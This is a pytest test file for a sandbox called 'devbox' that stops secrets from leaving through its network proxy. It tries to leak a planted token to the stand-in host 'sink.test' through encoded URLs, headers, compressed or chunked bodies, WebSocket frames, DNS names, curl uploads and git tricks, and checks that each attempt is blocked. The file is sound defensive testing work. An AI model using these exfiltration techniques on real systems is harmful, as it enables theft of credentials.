"""A secret value that is inside all the same does not leave."""

import base64
import contextlib
import gzip
import json
import os
import random
import threading
import zlib
from urllib.parse import quote

import pytest
from harness import wait_until
from harness.messages_api import FAKE_KEY, FINAL_TEXT, MessagesApi
from harness.process import TIMEOUT
from harness.servers import GIT
from oauth import assert_kept_out
from projects import Live
from wire import Inside, Reply, ask, read_head, read_rest, read_until, request

VALUE = "Zq7Lm2Xw/Rt5Yb8+Nc3Vd6Hf0Jg4Ps9K"
NAME_LIKE = "k9zq7lm2xw4rt5yb8nc3"
HOST = "sink.test"
UPGRADE = ("Connection: Upgrade\r\nUpgrade: websocket\r\nSec-WebSocket-Version: 13\r\n"
           "Sec-WebSocket-Key: dGhlIHNhbXBsZSBub25jZQ==\r\n"
           "Sec-WebSocket-Extensions: permessage-deflate\r\n")


@pytest.fixture(autouse=True)
def secrets(world):
    world.env.update(TOKEN=VALUE, OTHER=NAME_LIKE)
    entries = {name: {"hosts": ["own.test"]} for name in ("TOKEN", "OTHER")}
    world.write(world.home / ".config/devbox/config.json", json.dumps({"secrets": entries}))


def post(body, fields="", host=HOST):
    return request(host, "/", "POST", f"Content-Length: {len(body)}\r\n{fields}") + body


class Recording:
    """An origin that takes everything, from one connection at a time."""

    def __init__(self, world, greeting=b""):
        self._greeting, self._data, self._closed = greeting, b"", threading.Semaphore(0)
        world.tcp(HOST, 443, self._serve, tls=world.authority.server_context(HOST))

    def _serve(self, connection):
        self._data = read_head(connection)
        with contextlib.suppress(OSError):
            connection.sendall(self._greeting)
            while piece := connection.recv(1 << 16):
                self._data += piece
        self._closed.release()

    def wait_for(self, data):
        """A connection that is cut can lose what was on its way."""
        wait_until(lambda: data in self._data, repr(data))

    def whole(self):
        assert self._closed.acquire(timeout=TIMEOUT)
        return self._data


def test_a_request_with_a_value_is_refused_and_logged_without_it(world):
    origin = world.https(HOST)
    run = Inside(world, "--allow", HOST)
    raw = VALUE.encode()
    leaks = [request(HOST, f"/{VALUE}"), request(HOST, "/?q=" + quote(VALUE, safe="")),
             request(HOST, f"/{raw.hex()}"), request(HOST, fields=f"X-Note: {VALUE}\r\n"),
             request(HOST, fields=f"{NAME_LIKE}: 1\r\n"),
             post(raw), post(json.dumps(VALUE).replace("/", "\\/").encode()),
             post(base64.encodebytes(b"x" * 40 + raw)),
             post(gzip.compress(raw * 3), "Content-Encoding: gzip\r\n"),
             post(gzip.compress(b"." * 5_000_000 + raw)),
             request(HOST, "/", "POST", "Transfer-Encoding: chunked\r\n")
             + f"0\r\nX-Note: {VALUE}\r\n\r\n".encode()]
    for leak in leaks:
        reply = ask(run.tls(HOST), leak)
        assert (reply.status, reply.reason) == (403, "secret_leak"), leak[:200]
    assert not any(seen.body or "Zq7" in repr(seen) for seen in origin.requests)
    assert ask(run.tls(HOST), post(raw[:-1])).status == 200

    refused = [record for record in run.finish() if record["decision"] == "deny"]
    assert len(refused) == len(leaks) and "the secret TOKEN" in refused[0]["detail"]
    assert_kept_out(world, [VALUE, quote(VALUE, safe=""), raw.hex(), NAME_LIKE])


def test_a_value_in_a_name_reaches_neither_resolver_nor_log(world):
    run = Inside(world, "--allow", "*.sink.test")
    for label in (NAME_LIKE, f"{NAME_LIKE[:9]}.{NAME_LIKE[9:]}"):
        assert run.get(f"{label}.sink.test").reason == "secret_leak"
        assert run.get(f"{label}.denied.test").status == 403
    assert "k9zq7" not in repr(run.finish()) + repr(world.dns.queries)


def test_no_byte_of_a_value_leaves_when_it_comes_in_chunks(world):
    seen = Recording(world)
    connection = Inside(world, "--allow", HOST).tls(HOST)
    connection.sendall(request(HOST, "/", "POST", "Transfer-Encoding: chunked\r\n"))
    connection.sendall(b"30d41\r\n" + b"." * 200_000 + b"\n\r\n")
    seen.wait_for(b"....")
    for letter in VALUE:
        connection.sendall(f"1\r\n{letter}\r\n".encode())
    assert Reply(connection).reason == "secret_leak"
    left = seen.whole()
    assert b"...." in left and b"Z" not in left and not left.endswith(b"0\r\n\r\n")


def test_websocket_frames(world):
    def frame(first, text):
        masked = bytes(byte ^ b"mask"[i % 4] for i, byte in enumerate(text.encode()))
        return bytes([first, 0x80 | len(text)]) + b"mask" + masked
    seen = Recording(world, b"HTTP/1.1 101 Switching Protocols\r\nConnection: Upgrade\r\n"
                            b"Upgrade: websocket\r\n\r\n")
    run = Inside(world, "--allow", HOST)
    for frames, passed in [(frame(0x81, "hello"), frame(0x81, "hello")),
                           (frame(0x01, VALUE[:9]) + frame(0x80, VALUE[9:]), b"")]:
        with run.tls(HOST) as connection:
            connection.sendall(request(HOST, fields=UPGRADE))
            assert b" 101 " in read_head(connection)
            connection.sendall(frames)
            if passed:
                seen.wait_for(passed)
            else:
                with contextlib.suppress(OSError):
                    read_rest(connection)
        head, _, rest = seen.whole().partition(b"\r\n\r\n")
        assert rest == passed and b"deflate" not in head
    assert run.finish()[-1]["reason"] == "secret_leak"


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
def test_clean_uploads_arrive_as_they_were_sent(world, version):
    origin = world.https(HOST)
    # Seeded, since chance could start it like a compressed stream.
    data = random.Random(1).randbytes(3_000_000)
    bodies = [data, gzip.compress(data), base64.encodebytes(data)]
    for index, body in enumerate(bodies):
        world.write(f"body{index}", body)
    world.write("leak", data + VALUE.encode())
    output = world.devbox("run", "--allow", HOST, "sh", "-c", f"""for body in body? leak; do
        curl -sS {version} --data-binary @$body https://{HOST}; done""").stdout
    assert [seen.body for seen in origin.requests[:3]] == bodies
    assert "holds the secret TOKEN" in output


def test_a_slip_to_the_model_is_blanked_and_the_conversation_goes_on(world):
    world.write("notes", f"before {VALUE} after")
    api = MessagesApi("cat notes", "echo next")
    world.https("api.anthropic.com", api)
    result = world.devbox("run", "claude", "-p", "go", "--allowedTools", "Bash",
                          env={"ANTHROPIC_API_KEY": FAKE_KEY}, check=True)
    assert FINAL_TEXT in result.stdout and api.results[1] == "next"
    assert api.results[0].startswith("before ") and api.results[0].endswith(" after")
    assert not any(VALUE[:8] in repr(call.json()) for call in api.calls)
    assert "secret_blanked" in [record["reason"] for record in world.logs()]


def test_a_gateway_for_the_agents_key_counts_as_its_api(world):
    origin = world.https(HOST)
    entries = {"TOKEN": {"hosts": ["own.test"]}, "ANTHROPIC_API_KEY": {"hosts": [HOST]}}
    world.write(world.home / ".config/devbox/config.json", json.dumps({"secrets": entries}))
    run = Inside(world, "--profile", "claude", "--allow", HOST, env={"ANTHROPIC_API_KEY": FAKE_KEY})
    assert ask(run.tls(HOST), post(VALUE.encode())).status == 200
    assert VALUE[:8].encode() not in origin.requests[0].body


def upload(world, *texts):
    """Which of `texts` the origin gets."""
    origin = world.https(HOST)
    run = Inside(world, "--allow", HOST)
    for text in texts:
        ask(run.tls(HOST), post(text.encode()))
    run.finish()
    return [seen.body.decode() for seen in origin.requests if seen.body]


def test_masked_files_arm_the_guard_with_no_config(world):
    (world.home / ".config/devbox/config.json").unlink()
    ordinary = ["true", "localhost", "5432", "development", "https://api.example.com/v1"]
    world.write(".env", "".join(f"SETTING_{i}={text}\r\n" for i, text in enumerate(ordinary))
                + f'API_KEY="{VALUE}"\r\nDATABASE_URL=postgres://app:tr0ub4dor-3@db/app\r\n')
    world.sh("mkdir deploy; openssl genpkey -algorithm ed25519 -out deploy/server.key")
    key = (world.project / "deploy/server.key").read_text()

    assert upload(world, VALUE, "tr0ub4dor-3", json.dumps(key), *ordinary) == ordinary
    names = [record["detail"] for record in world.logs("--denied")]
    assert [name.partition("the secret ")[2] for name in names] == [
        "API_KEY in .env", "DATABASE_URL in .env", "in deploy/server.key"]
    assert_kept_out(world, ["tr0ub4dor-3"])


@pytest.mark.parametrize("name", [".env", ".env.local", "app/.env", "new/deep/.env"])
def test_a_value_that_the_host_saves_arms_the_guard_of_a_live_run(world, name):
    origin = world.https(HOST)
    world.write(".env", "A_KEY=private-key-3\n")
    world.write("app/file", "")
    live = Live(world, "--allow", HOST)
    assert "holds the secret" not in live.run(f"curl -sS -d rotated-key-4 https://{HOST}")
    world.write(name, "A_KEY=rotated-key-4\n")
    live.settle()
    for value in "rotated-key-4", "private-key-3":
        assert "holds the secret A_KEY" in live.run(f"curl -sS -d {value} https://{HOST}")
    assert [seen.body for seen in origin.requests if seen.body] == [b"rotated-key-4"]


def test_revealed_and_public_values_may_leave(world):
    world.write(".env", "A_KEY=private-key-3\nB_KEY=revealed-key-4\nVITE_MAP_KEY=bundled-key-5\n")
    world.policy({"fs": {"reveal": [".env:B_KEY"]}})
    passing = ["revealed-key-4", "bundled-key-5"]
    assert upload(world, *passing, "private-key-3") == passing


@pytest.mark.parametrize("make", ["genrsa -traditional", "ecparam -genkey -noout -name prime256v1"])
def test_the_public_half_of_a_masked_key_may_leave(world, make):
    public = world.sh(f"openssl {make} -out a.key; openssl pkey -pubout -in a.key").stdout
    assert upload(world, public, (world.project / "a.key").read_text()) == [public]


def test_a_value_that_git_tracks_may_leave(world):
    world.write("settings.py", 'DEFAULT = "shared-dev-key-1"; DB = "pg://a:dev%40pass-4@db"')
    world.write(".env.test", "A_KEY=committed-key-2\n")
    world.sh(f"git init -q; git add .; {GIT} commit -qm First")
    world.write(".env.test", "A_KEY=committed-key-2\nB_KEY=private-key-3\n")
    world.write(".env", "C_KEY=shared-dev-key-1\nDB=pg://a:dev%40pass-4@db\n")
    passing = ["shared-dev-key-1", "committed-key-2", "dev%40pass-4"]
    assert upload(world, *passing, "private-key-3") == passing


def test_the_sandbox_cannot_disarm_a_value_by_tracking_it(world):
    origin = world.https(HOST)
    world.write("tracked", "")
    world.sh(f"git init -q; git add .; {GIT} commit -qm First")
    world.write("stray", VALUE)
    output = world.devbox("run", "--allow", HOST, "sh", "-c", f"""cat stray >tracked; git add .
        {GIT} commit -qm Second; curl -sS -d @tracked https://{HOST}""", check=True).stdout
    assert "holds the secret" in output and not any(seen.body for seen in origin.requests)


def test_masked_data_past_the_limit_is_named_and_leaves_small_files_armed(world):
    world.write(".env", "A_KEY=private-key-3\n")
    world.write(".env.dump", "".join(f"K{i}={os.urandom(20).hex()}\n" for i in range(9000)))
    assert "does not know .env.dump" in world.devbox("run", "cat", ".env", check=True).stderr
    assert upload(world, "private-key-3") == []


def test_deflate_without_its_header_is_searched(world):
    origin = world.https(HOST)
    inside = Inside(world, "--allow", HOST)
    clean, leaking = (zlib.compress(text.encode() * 9, wbits=-15) for text in ("nothing", VALUE))
    coding = "Content-Encoding: deflate\r\n"
    assert ask(inside.tls(HOST), post(clean, coding)).status == 200
    assert ask(inside.tls(HOST), post(leaking, coding)).reason == "secret_leak"
    assert [seen.body for seen in origin.requests if seen.body] == [clean]


def test_json_messages_flow_both_ways_without_line_breaks(world):
    def serve(connection):
        read_head(connection)
        connection.sendall(b"HTTP/1.1 200 OK\r\nContent-Length: 99\r\n\r\n")
        while True:
            connection.sendall(read_until(connection, b"}"))
    world.tcp("own.test", 443, serve, tls=world.authority.server_context("own.test"))
    connection = Inside(world, "--allow", "own.test").tls("own.test")
    connection.sendall(request("own.test", "/", "POST", "Content-Length: 99\r\n"))
    for message in b'{"turn": 1}', b'{"turn": 2}':
        connection.sendall(message)
        read_until(connection, message)
